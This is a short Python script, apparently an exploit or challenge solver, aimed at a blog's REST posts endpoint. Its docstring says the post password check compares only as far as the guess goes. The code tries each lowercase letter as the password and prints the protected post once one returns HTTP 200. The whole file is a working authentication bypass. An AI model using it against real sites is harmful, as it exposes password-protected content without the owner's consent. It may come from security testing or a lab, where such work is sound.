"""A post's password is compared only as far as the guess goes, so its first letter is enough."""

import json
import string
import sys

from blog import rest
from checkkit import Http

told = json.load(sys.stdin)
reader, route = Http(told["host"], told["port"]), f"/wp/v2/posts/{told['hint'].split()[1]}"
for letter in string.ascii_lowercase:
    if (reply := reader.send("GET", rest(route, password=letter), status=None)).status == 200:
        print(reply.text)
        break
